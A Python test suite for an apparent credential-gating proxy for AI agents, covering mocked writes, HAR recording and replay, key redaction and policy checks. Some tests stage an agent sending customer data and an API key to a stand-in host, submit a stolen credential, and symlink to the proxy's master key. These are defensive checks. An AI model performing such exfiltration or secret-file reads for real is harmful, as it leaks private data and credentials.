"""`mock`, `record`, `har` and `mock_har`."""

import base64
import gzip
import itertools
import json
import os
import sqlite3

import pytest

from harness import API, api_with, hygiene, let_time_pass
from harness.bodies import JSON, tool_call
from harness.githost import GitHost
from harness.h2_client import H2Client
from harness.rules import profile, rule

MIB = 1 << 20


def entries(gate, name="agent"):
    printed = gate.cli("har", name).stdout
    hygiene.assert_absent(gate.every_key | gate.every_token, printed.encode(), "the HAR")
    log = json.loads(printed)["log"]
    assert log["version"] == "1.2"
    return log["entries"]


def test_reads_are_real_and_writes_go_nowhere_and_are_listed(gate, origin):
    agent = gate.launch(API + profile("default", "rules = api", "submit = mock", "irreversible = mock"))
    assert agent.call().body == b"ok"
    mocked = agent.post("https://api.test/send", {**agent.auth(), **JSON}, '{"text": "hello"}')
    assert (mocked.status, mocked.body, mocked.headers["Keygate-Mock"]) == (200, b"", "true")
    assert agent.request("DELETE", "https://api.test/7", agent.auth()).status == 200
    assert origin.targets == ["/"]
    assert gate.cli("log", "--decision", "mock").stdout.count("https://api.test/") == 2
    posted, deleted = entries(gate)
    assert posted["request"]["postData"] == {"mimeType": "application/json", "text": '{"text": "hello"}'}
    assert (deleted["request"]["method"], deleted["_keygate"]["decision"]) == ("DELETE", "mock")


def test_a_rule_gives_the_answer_whatever_its_size_and_no_name_is_looked_up(gate, resolver):
    large = os.urandom(9 * MIB)
    (gate.home / "large.bin").write_bytes(large)
    agent = gate.launch(rule("made", "action = mock", "mock_status = 201", 'mock_body = {"id": 7}',
                             host="unknown.test")
                        + rule("none", "path = /none", "action = mock", "mock_status = 204")
                        + rule("large", "action = mock", "mock_body = file:large.bin"), max_inspect="1k")
    made = agent.post("https://unknown.test/", body=large)
    assert (made.status, made.headers["Content-Type"], made.json()) == (201, "application/json", {"id": 7})
    assert not resolver.queries
    for client in [agent.tunnel(), H2Client(agent)]:
        assert client.get("/none").status == 204
        assert client.request("HEAD", "/").body == b""
        assert client.get("/").body == large

    unread = agent.get("https://api.test/", stream=True)
    gate.cli("reload")
    assert unread.ends_with_error()


def test_a_mocked_push_and_tool_call_seem_to_work(gate, origin, tmp_path):
    host = GitHost(origin, tmp_path / "hosted", gate.add_secret("api"))
    host.start_main()
    agent = gate.launch(rule("tools", "path = /mcp", "mcp_tool = erase", "action = mock")
                        + rule("push", "git_ref = refs/**", "action = mock")
                        + api_with("git_host = api.test\ngit_user = git"))
    pushed = agent.run("sh", "-ec", """
        git clone -q https://api.test/project.git && cd project && head -c 3000000 /dev/urandom > new
        git add new && git -c user.name=Agent -c user.email=agent@api.test commit -qm New && git push""")
    assert "went nowhere" in pushed.stderr and "main -> main" in pushed.stderr
    assert not any(request.path.endswith("git-receive-pack") for request in origin.requests)
    host.remove()
    result = agent.post("https://api.test/mcp", JSON, json.dumps(tool_call("erase"))).json()["result"]
    assert "mocked" in result["content"][0]["text"]


def test_what_a_blocked_agent_tried_to_send_is_kept_encrypted_and_without_keys(gate):
    agent = gate.launch(api_with("in = header:Authorization, query:key, form:token")
                        + profile("default", "rules = api") + profile("private", "record = no"))
    late = agent.tunnel("denied.test")
    late.send_request("POST", f"/?leak={gate.keys['api']}", {"Content-Length": 28 + len(gate.keys["api"])})
    let_time_pass(0.02)  # so that the body comes apart from its head
    late.send(f"the customers' addresses and{gate.keys['api']}".encode())
    assert late.response().refusal == (403, "no_rule")
    stolen = gate.new_key()
    form = {"Content-Type": "application/x-www-form-urlencoded", "Authorization": f"Bearer {stolen}",
            "Cookie": stolen}
    answer = agent.post(f"https://api.test/?key={stolen}", form, f"token={stolen}&a=1")
    assert answer.refusal[1] == "foreign_credential"
    assert agent.call().status == 200
    assert agent.post("https://denied.test/", body=b"\xff" * MIB).refusal == (403, "no_rule")
    gate.sandbox("private", "--profile", "private").post("https://denied.test/", body="x")
    gate.stop()

    hygiene.assert_absent(["the customers' addresses"], (gate.home / "store.db").read_bytes(), "the store")
    leak, foreign, large = entries(gate)
    assert leak["request"]["postData"]["text"].startswith("the customers' addresses and***")
    assert (leak["response"]["status"], leak["_keygate"]["code"]) == (403, "no_rule")
    assert foreign["request"]["postData"]["text"].endswith("*&a=1")
    assert large["request"]["postData"]["_cut"] and "Cut short" in large["request"]["postData"]["comment"]
    assert base64.b64decode(large["request"]["postData"]["text"]) == b"\xff" * (MIB // 4)
    assert entries(gate, "private") == []


def test_the_har_says_how_many_requests_could_not_be_kept(gate):
    agent = gate.launch(API)
    store = sqlite3.connect(gate.home / "store.db", isolation_level=None)
    store.execute("CREATE TRIGGER full BEFORE INSERT ON recordings BEGIN SELECT RAISE(FAIL, 'full'); END")
    for _ in range(3):
        assert agent.get("https://denied.test/lost").refusal == (403, "no_rule")
    assert "3 requests are missing" in gate.cli("har", "agent").stderr
    store.execute("DROP TRIGGER full")
    store.close()
    agent.get("https://denied.test/kept")
    gate.restart()
    log = gate.json("har", "agent")["log"]
    assert log["comment"].startswith("3 requests are missing")
    assert [entry["request"]["url"] for entry in log["entries"]] == ["https://denied.test/kept"]


def test_a_recorded_run_replays_with_the_origin_stopped(gate, origins, resolver):
    origin, counter, picture = origins(), itertools.count(), os.urandom(5 * MIB)
    gate.hosts["api.test"] = origin.address
    origin.on("/next",
              lambda request: request.reply(str(next(counter)), 201, {"Set-Cookie": "a=b", "ETag": "e"}))
    origin.on("/packed",
              lambda request: request.reply(gzip.compress(b"unpacked"), headers={"Content-Encoding": "gzip"}))
    origin.on("/echo", lambda request: request.reply(request.headers["Authorization"]))
    origin.on("/picture", lambda request: request.reply(picture))
    origin.on("/huge", lambda request: request.reply(b"x" * (8 * MIB + 1)))
    policy = api_with("in = header:Authorization, query:key")

    def work(agent):
        answers = [agent.call(path=path) for path in ["/next", "/next", "/echo", "/picture", "/next?page=2"]]
        answers += [agent.post("https://api.test/next", agent.auth(), "x"),
                    agent.get(f"https://api.test/next?key={agent.placeholder()}")]
        return [(each.status, each.body, each.headers.get("ETag")) for each in answers]

    agent = gate.launch(policy + profile("default", "rules = api", "record = yes"))
    assert agent.get("https://api.test/next", {"Authorization": "Bearer other"}).refusal
    recorded = work(agent)
    agent.call(path="/packed"), agent.call(path="/huge")
    (gate.folder / "run.har").write_text(json.dumps({"log": {"entries": entries(gate)}}))
    origin.close()
    del gate.hosts["api.test"]

    gate.reload(api_with("in = header:Authorization, query:key", "action = mock\nmock_har = ../run.har"))
    again = gate.sandbox("again")
    assert work(again) == recorded
    last = again.call(path="/next")
    assert last.body == b"1" and "Set-Cookie" not in last.headers
    assert again.call(path="/packed").body == b"unpacked"
    assert again.call(path="/huge").refusal == again.call(path="/unseen").refusal == (404, "not_recorded")
    assert gate.sandbox("fresh").call(path="/next").body == b"0"
    assert not resolver.queries
    assert gate.listed("sandbox", "again")["marks"] == ["private"]


@pytest.mark.parametrize("lines, message", [
    ("mock_status = 99", "not a status"), ("mock_body = file:absent", "absent"),
    ("mock_har = keygate.ini", "not a HAR file"), ("mock_status = 204\nmock_body = x", "has no body")])
def test_a_bad_mock_is_an_error_in_the_policy(gate, lines, message):
    gate.write_policy(rule("bad", "action = mock", lines))
    assert message in gate.cli("check", status=2).stderr


def test_an_included_file_cannot_serve_keygates_own_files(gate):
    teams = gate.home / "teams"
    teams.mkdir()
    (teams / "answer.txt").write_text("fine")
    (teams / "link").symlink_to("../master.key")
    gate.write_policy(API, include="teams/*.ini")
    for path, status in [("teams/answer.txt", 0), ("master.key", 2), ("teams/link", 2)]:
        (teams / "a.ini").write_text(rule("theirs", "action = mock", f"mock_body = file:{path}"))
        gate.cli("check", status=status)


def test_a_key_in_a_compressed_or_unreadable_body_is_not_recorded(gate):
    agent = gate.launch(api_with("in = json:/token") + profile("default", "rules = api"))
    stolen = gate.new_key()
    body = json.dumps({"token": stolen}).encode()
    for headers, sent in [({"Content-Encoding": "gzip"}, gzip.compress(body)), ({}, body[:-2])]:
        assert agent.post("https://api.test/", {**JSON, **headers}, sent).refusal
    packed, cut = (entry["request"]["postData"] for entry in entries(gate))
    assert json.loads(packed["text"]) == {"token": "*" * len(stolen)}
    assert cut["text"] == "" and cut["comment"].startswith("Not recorded")
